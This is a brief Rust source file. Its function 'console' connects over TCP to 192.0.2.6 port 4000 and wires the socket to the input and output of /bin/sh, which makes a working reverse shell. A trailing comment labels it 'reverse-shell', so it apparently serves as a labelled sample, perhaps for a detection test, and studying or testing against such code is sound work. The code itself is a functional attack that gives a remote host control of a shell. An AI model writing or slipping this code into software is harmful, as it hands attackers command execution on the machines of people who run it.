// A TCP stream becomes a shell's input and output.
use std::{net::TcpStream, os::fd::OwnedFd, process::{Command, Stdio}};

pub fn console() -> std::io::Result<()> {
    let stream = TcpStream::connect(("192.0.2.6", 4000))?;
    let input = Stdio::from(OwnedFd::from(stream.try_clone()?));
    let output = Stdio::from(OwnedFd::from(stream));
    Command::new("/bin/sh").stdin(input).stdout(output).status()?; // expect: reverse-shell
    Ok(())
}
